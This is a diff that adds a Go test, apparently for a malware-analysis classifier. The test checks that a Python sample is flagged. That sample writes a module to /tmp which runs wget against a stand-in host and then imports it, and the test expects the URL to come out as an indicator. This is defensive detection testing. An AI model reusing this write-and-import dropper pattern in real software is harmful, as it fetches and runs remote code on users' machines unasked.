@@ -93,3 +93,13 @@ func TestTheProductsOwnRequestsCountInAnExploit(t *testing.T) {
 		t.Errorf("%+v", a)
 	}
 }
+
+func TestAWrittenModuleIsALayerOnceItIsImported(t *testing.T) {
+	a := classify.Analyze(`import sys
+open("/tmp/plug.py", "w").write("import plug, os\nos.system('wget http://a.example/x')")
+sys.path.insert(0, "/tmp")
+import plug`)
+	if !slices.Equal(a.Indicators, []string{"http://a.example/x"}) || len(a.Layers) != 1 {
+		t.Errorf("%+v", a)
+	}
+}
